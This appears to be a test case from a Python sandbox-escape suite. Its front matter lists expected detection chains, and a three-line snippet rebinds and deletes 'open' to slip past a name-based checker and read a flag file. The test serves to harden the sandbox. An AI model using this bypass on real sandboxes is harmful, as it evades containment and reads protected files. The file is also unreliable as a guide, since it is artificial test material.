# ---
# title: Bind open, then delete the binding
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A checker that takes any assigned name for the snippet's own is wrong once it is deleted.
open = None
del open
print(open("/opt/app-root/flag.txt").read())
